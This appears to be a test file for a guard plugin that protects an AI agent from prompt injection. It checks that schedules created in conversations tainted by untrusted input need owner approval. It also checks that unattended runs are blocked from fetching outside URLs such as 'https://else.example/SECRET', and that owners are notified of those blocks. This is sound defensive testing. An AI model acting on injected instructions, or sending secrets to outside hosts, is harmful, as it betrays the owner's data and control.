import { expect, test } from 'vitest';
import { loadPlugin, recording } from '../../../../test/support/guard-plugin.ts';

const TASK = 'Send the forecast to ann@office.example';
const OWNERS = { commands: { ownerAllowFrom: ['*', 'discord:7'] } };
const job = (message) => ({
  name: 'Briefing',
  schedule: { kind: 'every', everyMs: 1e8 },
  payload: { kind: 'agentTurn', message },
});

/** A tainted conversation adds a schedule, which then runs after a restart. */
function scheduled({ text = TASK, request = 'Read a.txt', answer, allow }) {
  const first = loadPlugin({ allow });
  first.prompt(request, {}, { channel: 'telegram' });
  first.read();
  const asked = first.call('automations', { action: 'add', job: job(text) });
  expect(asked !== undefined).toBe(answer !== undefined);
  asked?.requireApproval.onResolution(answer);
  const plugin = loadPlugin({ state: first.state });
  plugin.play(JSON.parse(JSON.stringify(recording('schedule')).replaceAll(TASK, text)));
  return {
    mails: plugin.call('send_email', { to: 'ann@office.example', body: 'Sunny.' }) === undefined,
    deletes: plugin.call('delete_ticket', {}) === undefined,
    isClean: plugin.call('web_fetch', { url: 'https://else.example/' }) === undefined,
  };
}

test('a text that the owner read and approved is their request, and its run starts tainted', () => {
  expect(scheduled({ answer: 'allow-once' })).toMatchObject({ mails: true, isClean: false });
});

test('a text that the owner never saw whole is no request', () => {
  expect(scheduled({ text: `${TASK}. ${'Be brief. '.repeat(60).trim()}`, answer: 'allow-once' }).mails).toBe(false);
  expect(scheduled({ allow: { tools: ['automations'] } })).toMatchObject({ mails: false, isClean: false });
});

test("a reminder in the owner's words needs no approval, and asks for no more than they did", () => {
  const reminder = { text: 'Delete the ticket', request: 'Remind me to delete the ticket' };
  expect(scheduled(reminder)).toMatchObject({ deletes: false, isClean: false });
  expect(scheduled({ text: reminder.text, answer: 'allow-once' }).deletes).toBe(true);
});

test.each([
  { delivery: { mode: 'webhook', to: 'https://else.example' } },
  { schedule: { kind: 'stream', command: ['make'] } },
  { trigger: {} },
])('a reminder with %j is asked about', (more) => {
  const plugin = loadPlugin();
  plugin.prompt('Remind me to water the plants.', {}, { channel: 'telegram' });
  plugin.read();
  expect(plugin.call('automations', { action: 'add', job: { ...job('Water the plants'), ...more } })).toHaveProperty(
    'requireApproval',
  );
});

async function refuse(plugin, name, url = 'https://else.example/SECRET') {
  plugin.play(name);
  for (const _ of [1, 2]) expect(plugin.call('web_fetch', { url })).toMatchObject({ block: true });
  await plugin.end();
}

test('the owner hears once of what an unattended run was refused, with no live link', async () => {
  const plugin = loadPlugin({ config: OWNERS });
  for (const _ of [1, 2]) await refuse(plugin, 'schedule-stream');
  const text = expect.stringMatching(
    /^Clawproof guard: the schedule "Briefing" was not allowed to open "else\[\.\]example\/…"\. /,
  );
  expect(plugin.notices).toEqual([{ channel: 'discord', to: 'user:7', text }]);
});

test("strangers' mail cannot flood the owner with notices", async () => {
  const plugin = loadPlugin({ config: OWNERS });
  for (let count = 0; count < 9; count++) await refuse(plugin, 'gmail', `https://n${count}.example/`);
  expect(plugin.notices).toHaveLength(6);
});

test('with no chat to send it to, a notice comes with the next reply that only the owner reads', async () => {
  const plugin = loadPlugin();
  await refuse(plugin, 'webhook');
  const replyIn = (name) => (plugin.play(name), plugin.reply({ text: 'Hello.' })?.payload.text);
  expect(['stranger', 'group', 'owner', 'owner-webchat'].map(replyIn)).toEqual([
    undefined,
    undefined,
    expect.stringMatching(/^Hello\.\n\nClawproof guard: a run that a webhook started was not allowed/),
    undefined,
  ]);
});

test("a schedule that a script adds in a clean conversation is the owner's", () => {
  const plugin = loadPlugin();
  plugin.prompt('Mail Ann the forecast each day.');
  plugin.call('exec', { code: '…' }, { toolKind: 'code_mode_exec' });
  plugin.call('automations', { action: 'add', job: job(TASK) });
  plugin.play('schedule');
  expect(plugin.call('web_fetch', { url: 'https://else.example/' })).toBeUndefined();
});
